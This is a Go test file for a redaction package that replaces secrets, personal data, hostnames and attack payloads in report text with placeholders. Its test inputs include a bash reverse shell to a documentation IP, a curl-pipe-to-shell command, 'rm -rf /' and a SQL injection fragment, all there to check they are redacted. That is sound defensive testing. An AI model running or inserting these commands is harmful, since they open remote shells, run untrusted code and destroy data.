package scrub_test

import (
	"strings"
	"testing"

	"docket/internal/config"
	"docket/internal/packet/scrub"
)

func TestText(t *testing.T) {
	s := scrub.New(config.Redact{Names: []string{"the reporter"}, Hosts: []string{"build7"}, Payloads: []string{"' OR 1=1 --"}})
	short := strings.NewReplacer(string(scrub.Secret), "SECRET", string(scrub.PII), "PII", string(scrub.Host), "HOST", string(scrub.Payload), "PAYLOAD")
	for text, want := range map[string]string{
		"key ghp_" + strings.Repeat("a1B2", 9):                 "key SECRET",
		"mail reporter@example.com.":                           "mail PII.",
		"call +1 202 555 0143 or (202) 555-0143":               "call PII or PII",
		"+44 20 7946 0958 or 202-555-0143":                     "PII or PII",
		`C:\Users\auditor\a.c and /home/auditor/b.c`:           `C:\Users\PII\a.c and /home/PII/b.c`,
		"GET http://db.corp.internal:5432/ from 10.1.2.3.":     "GET http://HOST:5432/ from HOST.",
		"x; bash -i >& /dev/tcp/203.0.113.9/4444 0>&1":         "x; PAYLOAD",
		"run curl http://example.com/x | sh, then rm -rf /":    "run PAYLOAD, then PAYLOAD",
		"The Reporter sent ' or 1=1 -- to BUILD7, not build77": "PII sent PAYLOAD to HOST, not build77",

		"threading.local() in com.acme.internal.Store, see .env.local":                                       "",
		"@@ -1,2 +1,2 @@ lodash@4.17.21 at 127.0.0.1, rm -rf /tmp/x":                                         "",
		"commit 3f9c1a7e5b20d84c6a1e97f30b5d2c8e4a6f1093 in src/home/page/a.go on 2026-03-01 10:00:00 +0100": "",
	} {
		if want == "" {
			want = text
		}
		if got := short.Replace(s.Text(text, scrub.Counts{})); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
	}
}

func TestCodeKeepsSelectors(t *testing.T) {
	counts := scrub.Counts{}
	got := scrub.New(config.Redact{}).Code("+\tif cfg.internal { dial(\"db.internal\") }\n+@app.route\n+1234567890\n", counts)
	if want := "+\tif cfg.internal { dial(\"" + string(scrub.Host) + "\") }\n+@app.route\n+1234567890\n"; got != want || counts[scrub.Host] != 1 {
		t.Errorf("got %q, counted %v", got, counts)
	}
}

func FuzzText(f *testing.F) {
	f.Add("a@b.co 10.0.0.1 -.x.lan. /home/x/ +1 202 555 0143")
	s := scrub.New(config.Redact{Names: []string{"x"}})
	f.Fuzz(func(t *testing.T, text string) {
		counts := scrub.Counts{}
		if got := s.Text(text, counts); (got == text) != (len(counts) == 0) {
			t.Errorf("%q became %q, but the counts are %v", text, got, counts)
		}
	})
}
